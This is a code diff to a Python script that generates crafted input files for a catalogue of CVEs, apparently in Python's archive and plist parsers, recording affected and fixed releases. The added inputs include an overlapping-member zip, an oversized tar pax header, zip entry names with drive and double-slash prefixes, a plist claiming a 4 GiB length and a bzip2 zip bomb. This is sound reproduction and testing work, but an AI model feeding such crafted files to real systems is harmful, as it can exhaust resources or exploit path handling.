@@ -3,7 +3,9 @@
 Run it from the checkout's root: python3 -m scripts.make_published
 """
 
+import bz2
 import json
+import zlib
 from pathlib import Path
 from tarfile import AREGTYPE
 from tarfile import DIRTYPE
@@ -11,7 +13,11 @@ from tarfile import GNUTYPE_LONGNAME
 from tarfile import LNKTYPE
 from tarfile import REGTYPE
 from tarfile import SYMTYPE
+from tarfile import XHDTYPE
+from typing import Any
 
+from targets.src.plist.builder import PlistObject
+from targets.src.plist.builder import binary_plist
 from targets.src.tar.builder import tar_archive
 from targets.src.tar.builder import tar_member
 from targets.src.zip.builder import ZipBuilder
@@ -46,7 +52,42 @@ def two_zip64_ends() -> bytes:
     return out.data
 
 
+def zip_of(name: bytes, **member: Any) -> bytes:
+    out = ZipBuilder()
+    out.add("central", of=out.add("local", name=name, **member))
+    out.add("end")
+    return out.data
+
+
+def quoted_overlap() -> bytes:
+    """The first member's stream quotes the second's header, and goes on into its stream."""
+    data, quoted = b"x" * 1000, ZipBuilder()
+    packed = zlib.compress(data)[2:-4]
+    quoted.add("local", name=b"b", data=data, packed=packed, method=8)
+    header = quoted.data.removesuffix(packed)
+    quote = b"\0" + len(header).to_bytes(2, "little") + (~len(header) % 65536).to_bytes(2, "little")
+    out, length = ZipBuilder(), len(quote + quoted.data)
+    outer = out.add("local", name=b"a", data=header + data, packed=quote, method=8, packed_size=length)
+    inner = out.add("local", name=b"b", data=data, packed=packed, method=8)
+    out.add("central", of=outer, packed_size=length)
+    out.add("central", of=inner)
+    out.add("end")
+    return out.data
+
+
+ZEROS = bytes(1 << 26)
+
 INPUTS = {
+    "CVE-2024-0450": quoted_overlap(),
+    "CVE-2024-6232": tar_archive(
+        tar_member(b"pax", XHDTYPE, data=b"1" * 16000), tar_member(b"a", REGTYPE)
+    ),
+    "CVE-2024-8088": zip_of(b"//a"),
+    "CVE-2025-13837": binary_plist(PlistObject(0x40, b"", length=1 << 32)),
+    "CVE-2026-2297": b"folder sourceless module timestamp\n",
+    "CVE-2026-3087": zip_of(b"C:a"),
+    "CVE-2026-6100": bz2.compress(b"data"),
+    "CVE-2026-15310": zip_of(b"a", data=ZEROS, packed=bz2.compress(ZEROS), method=12),
     "CVE-2024-12718": tar_archive(
         tar_member(b"a", DIRTYPE),
         symlink(b"b", b"a"),
@@ -75,8 +116,8 @@ INPUTS = {
 
 def main() -> None:
     rows = []
-    for name, content in INPUTS.items():
-        (CATALOGUE / name / "input").write_bytes(content)
+    for name in sorted(INPUTS, key=lambda name: [int(part) for part in name.split("-")[1:]]):
+        (CATALOGUE / name / "input").write_bytes(INPUTS[name])
         bug = json.loads((CATALOGUE / name / "bug.json").read_text())
         releases = f"{bug['affected']} | {', '.join(bug['fixed'])}"
         rows.append(
